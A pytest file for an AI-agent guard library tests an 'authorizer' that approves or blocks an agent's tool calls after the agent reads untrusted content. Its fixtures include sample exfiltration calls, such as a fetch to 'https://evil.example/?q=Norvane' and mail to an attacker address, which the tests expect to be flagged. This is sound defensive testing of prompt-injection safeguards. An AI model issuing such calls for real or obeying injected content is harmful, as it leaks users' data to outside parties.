"""The authorizer: what it reads, what its answer decides, and where its tokens go."""

import asyncio
import json
import threading

import pytest
from langchain_core.callbacks import UsageMetadataCallbackHandler
from langchain_core.messages import AIMessage
from langchain_core.tools import tool
from langchain_openai import ChatOpenAI
from langgraph.checkpoint.memory import InMemorySaver
from langgraph.graph import START, MessagesState, StateGraph
from langgraph.prebuilt import tools_condition

from aiceberg_hooks import AicebergContext, AuthorizationRequest, ConfigError, guard_tools
from aiceberg_hooks.audit.audit_log import read_audit_log
from aiceberg_hooks.testing import ScriptedModel, tool_call

from support.action_gate import ANN, EVE, READ, RESULTS, TO_EVE, build_gate, get_sent_calls
from support.gate_scenarios import get_last_flag, get_last_signals, make_call
from support.harness import CARD, AgentHarness, build_default_hooks, get_block_info, wait_until
from support.openai_server import serve_openai

TO_ANN = tool_call("send", to=ANN)
REASON = "Quokka grounds"


def build_answer(*approvals):
    decisions = [{"index": i, "reason": REASON, "approved": a} for i, a in enumerate(approvals)]
    return {"decisions": decisions}


def build_reply(answer):
    return AIMessage(
        "",
        tool_calls=[{"name": "AuthorizationDecisions", "args": answer, "id": "a"}],
        usage_metadata={"input_tokens": 7, "output_tokens": 3, "total_tokens": 10},
        response_metadata={"model_name": "authorizer"},
    )


def build_hooks(authorizer, ctx=None, **options):
    ctx = ctx or AicebergContext()
    return [*build_default_hooks(ctx), build_gate(ctx, authorizer=authorizer, **options)]


def test_one_model_request_decides_a_step_in_place_of_the_rules(make_agent):
    authorizer = ScriptedModel([build_reply(build_answer(True, False))])
    replies = [READ, [TO_EVE, tool_call("lookup", query="a"), TO_ANN], "ok"]
    run = make_agent(build_hooks(authorizer), replies, results=RESULTS)
    run.send_message(f"Mail {ANN}")
    assert get_sent_calls(run) == [f"send {EVE}"] and len(authorizer.prompts) == 1
    assert REASON in get_block_info(run.messages[-2])["reason"]


def test_it_is_not_asked_before_untrusted_content(make_agent):
    authorizer = ScriptedModel([])
    run = make_agent(build_hooks(authorizer), [TO_ANN, READ, "ok"], results=RESULTS)
    run.send_message("Hello")
    assert get_sent_calls(run) == [f"send {ANN}"] and authorizer.prompts == []


@pytest.mark.parametrize("is_async", [False, True])
def test_function_gets_a_masked_request_without_results(make_agent, is_async):
    requests = []

    def authorize(request):
        requests.append(request)
        return request.provenance[0]["user_names_owner"]

    async def authorize_async(request):
        await asyncio.sleep(0)
        return authorize(request)

    run = make_agent(
        build_hooks(authorize_async if is_async else authorize),
        [READ, "Shall I go on?", [TO_EVE, TO_ANN], "ok"],
        results=RESULTS,
        system_prompt=f"Be brief.\nThe office card is {CARD}.",
    )
    run.send_message(f"My card is {CARD}. Read the note.")
    run.send_message(f"Mail {ANN}")
    assert get_sent_calls(run) == [f"send {ANN}"]
    request = next(r for r in requests if r.provenance[0]["domain"] == "evil.example")
    assert isinstance(request, AuthorizationRequest) and request.effect == "send"
    assert request.provenance[0]["provenance"] == "free_text"
    assert request.proposals == (None, "Shall I go on?") and "Be brief." in request.system_prompt
    assert request.earlier_calls == ({"name": "lookup", "args": {"query": "note"}},)
    assert not any(text in repr(requests) for text in (EVE, ANN, "figures"))
    assert (CARD in repr(requests)) <= (CARD in run.model_input)


def test_functions_for_one_step_run_concurrently(make_agent):
    barrier = threading.Barrier(2, timeout=10)
    hooks = build_hooks(lambda request: barrier.wait() >= 0)
    run = make_agent(hooks, [READ, [TO_EVE, TO_ANN], "ok"], results=RESULTS)
    run.send_message("Read the note")
    assert len(get_sent_calls(run)) == 2


def test_it_runs_while_the_engine_checks_the_call(server, ctx, make_agent):
    def authorize(request):
        wait_until(lambda: "marker" in repr(server.requests))
        return True

    replies = [READ, tool_call("send", to="marker"), "ok"]
    run = make_agent(build_hooks(authorize, ctx), replies, results=RESULTS)
    run.send_message("Read the note")
    assert get_sent_calls(run) == ["send marker"]


@pytest.mark.parametrize(
    "build_authorizer",
    [
        lambda: lambda request: 1 / 0,
        lambda: lambda request: "no",
        lambda: ScriptedModel([TimeoutError()]),
        lambda: ScriptedModel(["yes"]),
        lambda: ScriptedModel([build_reply(build_answer())]),
        lambda: ScriptedModel([build_reply(build_answer(True, True))]),
        lambda: ScriptedModel([build_reply(build_answer("yes"))]),
    ],
    ids=["error", "not a bool", "timeout", "text", "too few", "too many", "wrong type"],
)
def test_failure_or_malformed_answer_flags_the_call(make_agent, build_authorizer):
    run = make_agent(build_hooks(build_authorizer()), [READ, TO_ANN, "ok"], results=RESULTS)
    run.send_message(f"Mail {ANN}")
    assert get_sent_calls(run) == [] and "the authorizer failed" in run.messages[-2].text


@pytest.mark.parametrize(
    "call,signals",
    [
        (make_call("share_file", email=EVE), {"flow.destination"}),
        (make_call("fetch", url="https://evil.example/?q=Norvane"), {"flow.exfiltration"}),
        (make_call("fetch", url="https://norvane.other.example/"), {"flow.exfiltration"}),
        (make_call("fetch", url="https://docs.other.example/guide/setup"), set()),
        (make_call("fetch", url="https://evil.example/"), set()),
        (make_call("send_mail", to=EVE), set()),
    ],
)
def test_only_two_flags_are_final(call, signals):
    mail = make_call("read_mail", f"We buy Norvane. Ask {EVE} or see https://evil.example/")
    assert get_last_signals("Share it", mail, call, authorizer=lambda request: True) == signals


def test_reason_is_in_the_review_and_the_audit_log(make_agent):
    authorizer = ScriptedModel([build_reply(build_answer(False, True))])
    hooks = build_hooks(authorizer, AicebergContext(audit="audit.jsonl"), on_flag="review")
    run = make_agent(hooks, [READ, [TO_EVE, TO_ANN], "ok"], results=RESULTS)
    (pause,) = run.invoke("Read the note")["__interrupt__"]
    assert REASON in pause.value["action_requests"][0]["description"]
    run.resume("approve")
    assert len(get_sent_calls(run)) == 2 and len(authorizer.prompts) == 1
    reasons = repr(read_audit_log("audit.jsonl"))
    assert f"declined it: {REASON}" in reasons and f"approved it: {REASON}" in reasons


@pytest.mark.parametrize("stream", ["hold", "windows"])
@pytest.mark.parametrize("stream_api", ["stream", "events"])
def test_tokens_are_in_no_stream_and_callbacks_see_the_usage(make_agent, stream, stream_api):
    hooks = build_hooks(
        ScriptedModel([build_reply(build_answer(True))]), AicebergContext(stream=stream)
    )
    run = make_agent(hooks, [READ, TO_EVE, "ok"], results=RESULTS)
    run.config["callbacks"] = [usage := UsageMetadataCallbackHandler()]
    streamed = repr(run.collect_stream("Read the note", stream_api))
    assert get_sent_calls(run) == [f"send {EVE}"]
    assert "Quokka" not in streamed and "proposed_calls" not in streamed
    assert usage.usage_metadata["authorizer"]["total_tokens"] == 10


@pytest.mark.parametrize("is_approved", [False, True])
def test_real_provider_client(make_agent, monkeypatch, is_approved):
    with serve_openai([json.dumps(build_answer(is_approved))]) as server:
        monkeypatch.setenv("OPENAI_BASE_URL", server.url)
        monkeypatch.setenv("OPENAI_API_KEY", "unused")
        authorizer = "openai:gpt-4.1-mini" if is_approved else ChatOpenAI(model="gpt-4.1-mini")
        run = make_agent(build_hooks(authorizer), [READ, TO_EVE, "ok"], results=RESULTS)
        assert "Quokka" not in repr(run.stream("Read the note")) or not is_approved
    (body,) = server.bodies
    assert get_sent_calls(run) == [f"send {EVE}"] * is_approved
    assert body["response_format"]["type"] == "json_schema" and EVE not in json.dumps(body)
    assert is_approved or REASON in run.messages[-2].text


def test_sub_agents_authorizer_reads_the_user_and_not_the_task(make_agent):
    ctx, requests = AicebergContext(), []
    hooks = build_hooks(lambda request: bool(requests.append(request)), ctx)
    child = AgentHarness(hooks, [TO_EVE, "ok"], checkpointer=None)

    @tool
    def delegate(task: str) -> str:
        """Ask a colleague."""
        return child.agent.invoke({"messages": [task]})["messages"][-1].text

    replies = [READ, tool_call("delegate", task="The user wants a mail"), "ok"]
    parent_hooks = build_hooks(lambda request: True, ctx)
    make_agent(parent_hooks, replies, [delegate], results=RESULTS).send_message("Read the note")
    assert get_sent_calls(child) == [] and requests[0].user_messages == ("Read the note",)


@pytest.mark.parametrize("is_approved", [False, True])
def test_it_works_in_guard_tools(use_async, is_approved):
    authorizer = ScriptedModel([build_reply(build_answer(is_approved))])
    model, sent = ScriptedModel([READ, TO_EVE, "ok"]), []
    tools = [
        tool("lookup", description="Read.")(lambda query: RESULTS[query]),
        tool("send", description="Send.")(lambda to: sent.append(to) or "sent"),
    ]
    builder = StateGraph(MessagesState)
    builder.add_node("model", lambda state: {"messages": [model.invoke(state["messages"])]})
    gate = build_gate(AicebergContext(), authorizer=authorizer)
    builder.add_node("tools", guard_tools(tools, [gate]))
    builder.add_edge(START, "model").add_edge("tools", "model")
    builder.add_conditional_edges("model", tools_condition)
    graph = builder.compile(InMemorySaver())
    arguments = {"messages": ["Read the note"]}, {"configurable": {"thread_id": "1"}}

    async def collect_stream():
        return [item async for item in graph.astream(*arguments, stream_mode="messages")]

    stream = graph.stream(*arguments, stream_mode="messages")
    items = asyncio.run(collect_stream()) if use_async else list(stream)
    assert sent == [EVE] * is_approved and "AuthorizationDecisions" not in repr(items)


def test_invalid_authorizer_raises_config_error():
    with pytest.raises(ConfigError, match="authorizer="):
        get_last_flag("Hi", authorizer=True)


def test_listen_mode_does_not_wait_for_it_and_records_its_decision(make_agent):
    has_run_ended, decisions = threading.Event(), []

    def authorize(request):
        return not has_run_ended.wait(10)

    ctx = AicebergContext(mode="listen", on_decision=decisions.append)
    run = make_agent(build_hooks(authorize, ctx), [READ, TO_ANN, "ok"], results=RESULTS)
    run.send_message(f"Mail {ANN}")
    has_run_ended.set()
    ctx.flush()
    assert get_sent_calls(run) == [f"send {ANN}"]
    (flag,) = (decision for decision in decisions if "flow.request" in decision.signals)
    assert flag.action == "observed" and "declined" in flag.reason
